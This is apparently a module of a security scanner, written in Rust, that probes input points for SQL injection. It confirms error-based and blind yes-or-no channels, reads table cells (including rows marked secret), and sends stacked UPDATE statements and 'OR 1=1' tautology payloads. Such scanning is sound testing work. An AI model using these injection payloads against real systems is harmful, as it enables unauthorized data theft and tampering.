//! Testing whether a value is run as part of the server's statement.
//!
//! Each test puts in an expression that leaves the statement as it was while a condition holds, and
//! fails when it does not. If the failure shows the expression's result, or the replies follow the
//! condition, the database ran it. No echo and no filter can do either.

use std::rc::Rc;

use blastradius_base::text::pattern;
use blastradius_record::{Claim, Effect};

use super::point::InjectionPoint;
use super::survey::cells_to_ask;
use crate::data::{Data, Focus};
use crate::markers::{PRODUCT, PRODUCT_VALUE};
use crate::plan::{INNER, Plan};
use crate::prober::{Attempt, Prober, Stop};
use crate::statements::{Statements, Verb, literal};
use crate::words::{clip, text_of};

/// A way in which a statement may hold a value.
#[derive(Clone)]
struct Context {
    /// The text to send. `{v}` is the value that works, and `{e}` the expression.
    pattern: String,
    /// What the expression gives while its condition holds.
    neutral: &'static str,
}

impl Context {
    fn asking(&self, data: &Data, condition: &str) -> String {
        self.around(data, condition, &format!("'zqv:'||({PRODUCT})"))
    }

    fn around(&self, data: &Data, condition: &str, shown: &str) -> String {
        let raise = data.raising(shown);
        let expression = format!("(CASE WHEN {condition} THEN {} ELSE {raise} END)", self.neutral);
        self.pattern.replace("{e}", &expression).replace("{v}", INNER)
    }
}

/// Patterns are balanced where they can be, so that brackets and bound parameters do not matter.
fn contexts(data: &Data, value: &str) -> Vec<Context> {
    let context = |pattern: &str, neutral| Context { pattern: pattern.to_owned(), neutral };
    let is_number = value.parse::<f64>().is_ok();
    let is_table = data.table_named(value).is_some();
    let mut columns = data.tables.iter().flat_map(|table| &table.columns);
    let is_column = columns.any(|column| column.name.eq_ignore_ascii_case(value));
    let mut all = vec![context("{v}'||{e}||'", "''")];
    if is_table {
        all.push(context("(SELECT * FROM {v} WHERE {e} = '1') AS zqv", "'1'"));
        all.push(context(&format!("{{v}} WHERE {{e}} = '1' {}", data.probes.comment), "'1'"));
        for (open, close) in &data.probes.name_quotes {
            let joined = format!("{{v}}{close}, (SELECT 1 WHERE {{e}} = '1') AS {open}zqv");
            all.push(context(&joined, "'1'"));
            all.push(context(
                &format!("{{v}}{close} WHERE {{e}} = '1' {}", data.probes.comment),
                "'1'",
            ));
        }
        return all;
    }
    if is_number {
        all.push(context("{v}*CAST({e} AS INTEGER)", "'1'"));
    } else if is_column {
        all.push(context("{v}||{e}", "''"));
        all.push(context("{v} = {v}||{e}, {v}", "''"));
        for (open, close) in &data.probes.name_quotes {
            all.push(context(&format!("{{v}}{close}||{{e}}||{open}{{v}}"), "''"));
        }
    } else if pattern!("(?i)^([<>=!]+|like)$").is_match(value) {
        all.push(context("IS NOT NULL AND {e} = '1' AND 1 {v}", "'1'"));
    } else {
        all.push(context("{v}\"||{e}||\"", "''"));
        all.push(context("{v} AND {e} = '1'", "'1'"));
    }
    all.push(context("{v}, {e}", "'1'"));
    all.push(context("{e}", "'1'"));
    all
}

/// How the replies gave it away.
enum Channel {
    Errors,
    /// With the reply while the condition holds.
    YesOrNo(Rc<Attempt>),
}

/// Tests each point. On a variant of the call, the tests are made only if a quote changes the reply.
pub(super) async fn test_all(
    prober: &mut Prober<'_>,
    points: &mut [InjectionPoint],
    variants: &[Plan],
) -> Result<(), Stop> {
    let mut exploited = false;
    for point in points {
        point.injectable = test(prober, point, &mut exploited).await?;
        let place = point.place.clone();
        for variant in variants.iter().filter(|variant| variant.places().contains(&place)) {
            if point.injectable || prober.options.is_quick() {
                break;
            }
            let Some(pick) = variant.pick(&point.place).or(point.plan.pick(&point.place)) else {
                continue;
            };
            let mut other =
                InjectionPoint { plan: variant.with(&point.place, pick.clone()), ..point.clone() };
            other.plan.aimed = false;
            let quoted = prober.probe(&other.with(&format!("{INNER}zqv'\""))).await?;
            let plain = prober.probe(&other.with(&format!("{INNER}zqv"))).await?;
            let is_broken = prober.data.probes.syntax_error.is_match(&quoted.text);
            if (is_broken || quoted.grade != plain.grade)
                && test(prober, &other, &mut exploited).await?
            {
                *point = InjectionPoint { injectable: true, ..other };
            }
        }
    }
    Ok(())
}

async fn test(
    prober: &mut Prober<'_>,
    point: &InjectionPoint,
    exploited: &mut bool,
) -> Result<bool, Stop> {
    let data = Rc::clone(&prober.data);
    let tool = point.plan.tool();
    let broken = prober.probe(&point.with(&format!("{INNER}'\"`]("))).await?;
    if broken.stored(&point.place) && broken.worked() {
        return Ok(false);
    }
    let mut claim = Claim::new(Effect::Injection, point.plan.label(&point.place));
    let contexts = contexts(&data, &point.plausible(&data));
    let first_calls = contexts.iter().map(|context| point.with(&context.asking(&data, "3=3")));
    prober.expect(&first_calls.collect::<Vec<_>>()).await?;
    for context in contexts {
        let Some((channel, attempt)) = test_context(prober, point, &context, &broken).await? else {
            continue;
        };
        claim.detail = match channel {
            Channel::Errors => "through error messages",
            Channel::YesOrNo(_) => "through yes-or-no answers",
        }
        .to_owned();
        prober.tools[tool].findings.push((claim, attempt));
        if !std::mem::replace(exploited, true) {
            read_through(prober, point, &context, &channel).await?;
            write_through(prober, point).await?;
        }
        return Ok(true);
    }
    if !data.probes.syntax_error.is_match(&broken.text) {
        return Ok(false);
    }
    let plain = prober.probe(&point.with(INNER)).await?;
    if plain.text == broken.text {
        return Ok(false);
    }
    claim.effect = Effect::QuoteError;
    let quoted = prober.probe(&point.with(&format!("{INNER}'"))).await?;
    let shortest = if data.probes.syntax_error.is_match(&quoted.text) { quoted } else { broken };
    prober.tools[tool].findings.push((claim, shortest));
    write_through(prober, point).await?;
    Ok(true)
}

async fn test_context(
    prober: &mut Prober<'_>,
    point: &InjectionPoint,
    context: &Context,
    broken: &Attempt,
) -> Result<Option<(Channel, Rc<Attempt>)>, Stop> {
    let data = Rc::clone(&prober.data);
    let asking = |condition: &str| point.with(&context.asking(&data, condition));
    let yes = prober.probe(&asking("3=3")).await?;
    if yes.outline() == broken.outline() {
        return Ok(None);
    }
    let no = prober.probe(&asking("3=4")).await?;
    if no.text.contains(PRODUCT_VALUE) {
        return Ok(Some((Channel::Errors, no)));
    } else if yes.text == no.text && yes.wrote == no.wrote {
        return Ok(None);
    }
    // In an order that no clock or counter keeps to.
    let mut exactly = true;
    let mut in_outline = yes.outline() != no.outline();
    for (condition, model) in
        [("4=3", &no), ("4=4", &yes), ("5=5", &yes), ("5=6", &no), ("6=6", &yes), ("6=5", &no)]
    {
        let attempt = prober.probe(&asking(condition)).await?;
        exactly &= attempt.text == model.text && attempt.wrote == model.wrote;
        in_outline &= attempt.outline() == model.outline();
        if !exactly && !in_outline {
            return Ok(None);
        }
    }
    Ok(Some((Channel::YesOrNo(yes), no)))
}

/// Asks for one cell of each column, and of a forbidden row of each table.
async fn read_through(
    prober: &mut Prober<'_>,
    point: &InjectionPoint,
    context: &Context,
    channel: &Channel,
) -> Result<(), Stop> {
    let data = Rc::clone(&prober.data);
    for (focus, column) in cells_to_ask(&data) {
        let table = &data.tables[focus.table];
        let statements = Statements::new(&data, focus, 0);
        let value = &table.rows[focus.row].cells[column];
        let pattern = match channel {
            Channel::Errors => {
                context.around(&data, "3=4", &format!("({})", statements.tagged_cell(column)))
            }
            Channel::YesOrNo(_) => {
                let holds = format!("{} = {}", statements.column(column), literal(value));
                let exists = format!(
                    "EXISTS(SELECT 1 FROM {} WHERE {} AND {holds})",
                    statements.table(),
                    statements.condition()
                );
                context.around(&data, &exists, "'zqv:'")
            }
        };
        let mut plan = point.injecting(&pattern);
        plan.aimed = !data.secrets_of(focus.table, focus.row, column).is_empty();
        plan.asks_for = Some((focus, column));
        let attempt = prober.probe(&plan).await?;
        let shown = match channel {
            Channel::Errors => attempt.text.contains(&format!("zqv:{}", clip(&text_of(value), 3))),
            Channel::YesOrNo(yes) => attempt.outline() == yes.outline(),
        };
        if shown {
            prober.credit(&attempt, focus.table, column);
        }
    }
    Ok(())
}

/// Widens the statement to every row, and tries a second statement after it.
async fn write_through(prober: &mut Prober<'_>, point: &InjectionPoint) -> Result<(), Stop> {
    let data = Rc::clone(&prober.data);
    let comment = &data.probes.comment;
    let second = Statements::new(&data, Focus::on(&data, data.order[0]), 0).about_row(Verb::Update);
    let closers = ["'", "')", "", ")", "\""];
    let stacked = closers.map(|closer| format!("{INNER}{closer}; {second}; {comment}"));
    let widened = [format!("{INNER}' OR '1' LIKE '1"), format!("{INNER} OR 1=1")];
    let cut_short = closers.map(|closer| format!("{INNER}{closer} OR 1=1 {comment}"));
    for pattern in stacked.into_iter().chain(widened).chain(cut_short) {
        let plan = point.injecting(&pattern);
        if prober.probe(&plan).await?.spoiled {
            break;
        }
    }
    Ok(())
}
